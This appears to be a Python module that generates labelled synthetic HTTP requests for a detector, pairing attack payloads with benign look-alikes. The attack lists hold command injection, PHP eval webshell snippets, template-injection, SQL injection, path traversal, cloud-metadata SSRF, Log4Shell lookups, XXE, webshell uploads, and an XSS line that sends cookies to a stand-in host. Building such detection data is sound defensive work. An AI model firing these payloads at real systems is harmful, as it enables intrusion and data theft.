"""Made-up requests, model-labelled: attacks by technique, and ordinary ones that look like them.

They are only ever text in a table. Each is a value, which is put into a query, a form and JSON, or
a whole request.
"""

import json
from itertools import product
from urllib.parse import quote, quote_plus

COMMANDS = (
    "id", "whoami", "uname -a", "cat /etc/passwd", "ls -la", "ipconfig", "net user", "dir c:\\",
    "ping -c 3 example.org", "wget http://example.org/a", "curl example.org", "touch /tmp/a",
)  # fmt: skip
_RUNNING = {
    "chained commands": ("1;{}", "1|{}", "a && {}", "`{}`", "$({})", "1\n{}", "1 || {}", "';{};'"),
    "commands": ("{}", "cmd /c {}", "/bin/sh -c '{}'"),
    "php": (
        "system('{}');", "<?php passthru('{}'); ?>", "@eval($_POST[1]);&1={}",
        "@ini_set('display_errors','0');$a=base64_decode('{}');", "assert(shell_exec('{}'))",
    ),
    "expressions": (
        "${{T(java.lang.Runtime).getRuntime().exec('{}')}}",
        "%{{(#a=new java.lang.ProcessBuilder('{}')).(#a.start())}}",
        "{{{{''.__class__.__init__.__globals__['os'].popen('{}')}}}}",
        "require('child_process').execSync('{}')",
        "'{}'.execute().text",
    ),
}  # fmt: skip
ATTACK_VALUES = {
    **{name: [a.format(b) for a, b in product(some, COMMANDS)] for name, some in _RUNNING.items()},
    "sql": [
        opening + clause + ending
        for opening, clause, ending in product(
            ("1", "1'", 'a"', "a')"),
            (
                " or 1=1", " and 'a'='a'", " union select 1,2,3", " and sleep(5)", " order by 9",
                "/**/union/**/select/**/null,null", ";waitfor delay '0:0:5'",
                " and updatexml(1,concat(0x7e,version()),1)", ";exec master..xp_cmdshell 'a'",
            ),
            ("", "-- -", "#"),
        )
    ] + ["admin'--", "select 'a' into outfile '/var/www/a'"],
    "files": [
        *(step * 5 + name for step, name in product(
            ("../", "..\\", "....//"), ("etc/passwd", "windows/win.ini", "conf/app.xml")
        )),
        "/etc/shadow", "../WEB-INF/web.xml", "php://filter/resource=a", "file:///etc/hosts",
    ],
    "forged requests": ["http://169.254.169.254/a", "gopher://127.0.0.1:6379/_a", "dict://a:1/b"],
    "scripts": [
        opening + tag.format(call)
        for opening, tag, call in product(
            ("", '">', "</title>"),
            ("<script>{}</script>", "<img src=x onerror={}>", "<svg/onload={}>"),
            ("alert(1)", "prompt(document.domain)", "fetch('//example.org/'+document.cookie)"),
        )
    ],
    "lookups": [
        "${jndi:ldap://example.org/a}", "${jndi:dns://example.org}", "${7*7}", "{{7*7}}",
        "${${lower:j}ndi:rmi://example.org/a}", "${${::-j}${::-n}di:ldap://example.org}",
    ],
    "filters": ["*)(uid=*))(|(uid=*", "a)(&)"],
    "objects": ["rO0ABXNyABFqYXZh", "AAEAAAD/////AQAAAA"],
}  # fmt: skip
_UPLOAD = '--a\r\nContent-Disposition: form-data; name="f"; filename="{}"\r\n\r\n{}\r\n--a--'
ATTACK_BODIES = {
    "uploads": [
        _UPLOAD.format(*it)
        for it in (
            ("a.php", "GIF89a"), ("a.jsp", '<%@page import="java.util.*"%>'), ("a.war", "PK"),
            ("a.aspx", '<%@ Page Language="C#"%>'), ("a.gif", "<?php @eval($_POST['a']);?>"),
        )
    ],
    "objects": [
        '{"a":{"@type":"com.sun.Example","source":"rmi://example.org/a"}}',
        '{"@type":"java.net.Inet4Address","val":"example.org"}',
        '["org.apache.Example",{"name":"ldap://example.org/a"}]',
        '<java><void class="java.lang.ProcessBuilder"><string>a</string></void></java>',
        '{"$type":"System.Windows.Data.ObjectDataProvider"}', "class.module.classLoader.a=b",
    ],
    "entities": [
        f'<?xml version="1.0"?><!DOCTYPE a [<!ENTITY b SYSTEM "{it}">]><a>&b;</a>'
        for it in ("file:///etc/passwd", "http://example.org/a")
    ],
    "filters": ["user[$ne]=a&b[$gt]=", "a[$regex]=^b"],
}  # fmt: skip
BENIGN_VALUES = {
    "searches": [
        "O'Brien and sons", "rock 'n' roll", "men's or women's shoes", '"credit union" select plan',
        "select a seat from the map", "cat and dog; echo park", "AT&T (24) | news", "5' or 6' rod",
        "what is whoami", "sleep(1) in python", "how to use curl", "bash for loop", "a < b > c",
        "java.lang.NullPointerException", "drop table tennis", "50% off -- today", "eval() is slow",
        "powershell ipconfig", "the students' union", "/bin/bash not found", "alert(s) for today",
    ],
    "queries": [
        "select id, name from users where id = 7 order by 2", "SELECT count(*) FROM a GROUP BY b",
        "select * from a where b = 'x' and c = 'y'", "insert into a values ('b', 1); -- c",
        "select concat(a, ' ', b), cast(c as char(9)) from d", "select * from a where 1=1 and b=2",
        "select a from b union all select a from c", "select name from information_schema.tables",
        "select version()", "name eq 'a' or (age gt 3)", "status:open AND (a:1 OR b:2)",
        'sum(rate(a{job="b"}[5m])) > 0', "(&(objectClass=user)(cn=a*))", "id,name|dir;asc",
        '{"age":{"$gt":3},"name":{"$regex":"^a"}}', "{ user(id: 3) { id name } }",
    ],
    "editors": [
        '<p>Hello <a href="../a.html">b</a> <img src="../../c.png"></p>', "Hi {{name}}, ${sum}",
        '<p>a</p><iframe src="//example.org/v"></iframe>', "{% if a %}{{ a|upper }}{% endif %}",
        '<!DOCTYPE html><html><script src="/a.js"></script></html>', "Use `git log` | less",
        '<div><button onclick="go()">a</button></div>', '<a href="javascript:void(0)">a</a>',
        "<p>Start a file with <?php and end it.</p>", "Add it to .env, and not to .git/config",
    ],
    "reports": [
        "java.io.IOException: a\n at org.apache.b.C.d(C.java:9)\n at com.sun.E.f(E.java:1)",
        "TypeError at eval (webpack:///../a.js:1)", "opened file:///C:/Users/a/b.pdf",
        "C:\\Windows\\System32\\cmd.exe ended", "job.sh > /tmp/a 2>&1", "ldap://dc1.example.org",
        "https://example.org/a?b=${CLICK}&c=%{d}", "../images/a.png", "/a;cat=b;id=3;dir=c",
    ],
}  # fmt: skip
BENIGN_BODIES = {
    "editors": [_UPLOAD.format(*it) for it in (("a.pdf", "%PDF"), ("php.txt", "a; b"))],
    "queries": [
        '{"@type":"Person","@context":"https://example.org"}', '{"sort":"id","dir":"asc"}',
        '<?xml version="1.0"?><!DOCTYPE a SYSTEM "a.dtd"><a><![CDATA[b]]></a>',
        "sort=id&order=dir", "fields=id", "action=ls&path=/a", "by=pwd",
    ],
}  # fmt: skip


def carrying(value):
    """The targets and bodies of the requests that carry a value."""
    return [
        (f"/a?q={quote(value)}", None),
        ("/a", f"n=1&q={quote_plus(value)}"),
        ("/a", json.dumps({"q": value})),
    ]


def by_family(values, bodies):
    families = {name: [it for v in some for it in carrying(v)] for name, some in values.items()}
    for name, some in bodies.items():
        families[name] = families.get(name, []) + [("/a", body) for body in some]
    return families
